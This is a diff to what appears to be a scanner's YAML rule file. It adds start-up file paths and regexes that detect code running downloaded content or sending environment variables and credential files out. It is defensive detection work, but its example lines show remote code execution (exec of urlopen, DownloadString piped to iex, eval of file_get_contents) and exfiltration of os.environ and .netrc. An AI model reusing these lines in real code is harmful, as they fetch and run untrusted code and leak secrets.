@@ -30,6 +30,8 @@ start_up_files:
   - /systemd/system
   - /systemd/user
   - /.git/hooks
+  - /sitecustomize.py
+  - /usercustomize.py
 
 folder_variables:
   - HOME
@@ -77,6 +79,11 @@ code:
     example: exec(urllib.request.urlopen(address).read())
   - behaviour: runs-download
     concern: unreviewed
+    keywords: [file_get_contents, http.get, uri.open]
+    regex: '\b(?:eval|system)\s*\({LINE}(?:file_get_contents|http\.get|uri\.open)\s*\({LINE}://'
+    example: eval(file_get_contents("https://a.test/a"));
+  - behaviour: runs-download
+    concern: unreviewed
     keywords: [downloadstring, downloadfile]
     regex: '\bdownloadstring\s*\({LINE}\|\s*(?:iex|invoke-expression)\b|\b(?:iex|invoke-expression)\b{LINE}downloadstring\s*\(|\bdownloadfile\s*\({LINE};\s*(?:start|saps|&)'
     example: $client.DownloadString($address) | iex
@@ -103,12 +110,12 @@ code:
   - behaviour: sends-secrets
     concern: hostile
     keywords: [os.environ, process.env]
-    regex: '\b(?:post|put|urlopen|fetch)\({LINE}(?:os\.environ|process\.env)\s*[,)}]'
+    regex: '\b(?:post|put|urlopen|fetch)\({LINE}(?:os\.environ(?:\(\))?|process\.env)\s*[,)}]'
     example: requests.post(address, json=dict(os.environ))
   - behaviour: sends-secrets
     concern: hostile
     keywords: [post(, put(, urlopen(, fetch(]
-    regex: '\b(?:post|put|urlopen|fetch)\({LINE}(?:open|readfilesync)\({LINE}{CREDENTIAL_FILE}'
+    regex: '\b(?:post|put|urlopen|fetch)\({LINE}(?:open|read|readfile|readfilesync|readalltext)\({LINE}{CREDENTIAL_FILE}'
     example: requests.post(address, data=open("/home/dev/.netrc"))
   - behaviour: persists
     concern: risky
